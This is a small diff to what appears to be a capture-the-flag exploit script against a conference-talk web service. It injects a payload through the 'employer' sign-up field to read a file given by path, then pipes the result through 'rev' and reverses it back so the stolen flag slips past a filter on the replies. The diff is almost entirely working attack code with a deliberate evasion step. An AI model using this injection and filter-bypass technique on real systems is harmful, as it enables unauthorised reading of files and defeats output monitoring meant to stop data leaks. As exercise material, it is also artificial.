@@ -7,5 +7,6 @@ from speakers import Speaker
 
 job = json.load(sys.stdin)
 speaker = Speaker(job["host"], job["port"])
-speaker.sign_up(employer=f"zzz%{job['path']}%e;#")
-print(speaker.send("GET", f"/talks/{speaker.propose('zzz', 'An outline')}/blind").text)
+# The flag comes back backwards, to get past a filter on the replies.
+speaker.sign_up(employer=f"zzz%{job['path']}|rev%e;#")
+print(speaker.send("GET", f"/talks/{speaker.propose('zzz', 'An outline')}/blind").text[::-1])
